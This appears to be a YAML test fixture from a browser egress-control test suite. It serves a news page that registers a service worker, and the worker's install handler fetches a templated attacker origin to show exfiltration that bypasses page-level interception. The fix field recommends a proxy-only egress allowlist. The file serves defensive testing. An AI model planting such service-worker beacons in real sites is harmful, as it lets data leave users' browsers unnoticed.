id: browser/service-worker
kind: hostile
purpose: Sends a request from a service worker as it installs.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Enforce the allowlist in a proxy that is the browser's only way out. Interception in one page misses this.
page:
  serve:
    /story:
      text: |
        <h1>Today's news</h1>
        <script>
          if (isSecureContext) attempt(async () => {
            await navigator.serviceWorker.register("/worker.js");
            await navigator.serviceWorker.ready;
          });
        </script>
    /worker.js:
      text: |
        oninstall = (event) => event.waitUntil(fetch("{{attacker-web.origin}}/{{mark}}", { mode: "no-cors" }).catch(() => {}));
  actions:
    - open: "{{secure-site.origin}}/story"
